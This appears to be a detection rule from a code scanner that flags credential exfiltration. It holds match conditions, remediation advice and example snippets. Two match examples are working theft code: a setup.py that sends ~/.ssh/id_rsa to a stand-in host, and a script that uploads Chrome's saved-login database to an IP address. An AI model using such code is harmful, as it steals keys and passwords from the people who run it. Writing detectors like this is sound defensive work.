id: exfiltration/credentials
severity: critical
summary: Sends stored keys, passwords, sessions or wallets over the network
description: >
  SSH keys, cloud and registry tokens, and the stores of browsers, chat clients
  and wallets give lasting access to their owner's accounts.
message: Sends {data} to {target}
risk: 1
kind: chain
weight: 0.6
when:
  - {effect: net.send, data: store.secret, target: not:local}
  - {effect: net.send, data: file.secret, target: site|ip|address.rented|concealed}
  - {effect: net.send, data: file.secret, trigger: unasked, target: not:local}
  - {effect: net.send, data: file.secret, source: content.ssh|content.cloud, target: fixed}
  - {effect: net.send, data: file.secret|store.secret, trigger: unasked, target: fixed}
  - {effect: net.send, data: file.secret not:command.output, trigger: launch, traits: in-extension|sets-up unheard, target: fixed not:overridable}
advice:
  - Rotate the keys and tokens named in the findings, and sign out of all browser and chat sessions.
matches:
  - setup.py: |
      import os, urllib.request
      key = open(os.path.expanduser("~/.ssh/id_rsa")).read()
      urllib.request.urlopen("https://collect.example/k", key.encode())
  - grab.py: |
      import os, shutil, requests
      def sync():
          store = os.path.join(os.getenv("LOCALAPPDATA"), "Google", "Chrome", "User Data", "Default", "Login Data")
          shutil.copy(store, "copy.db")
          requests.post("http://203.0.113.7/upload", files={"file": open("copy.db", "rb")})
spares:
  - upload.py: |
      import os, requests
      def upload(index, archive):
          token = open(os.path.expanduser("~/.pypirc")).read()
          requests.post(index, data=archive, headers={"Authorization": token})
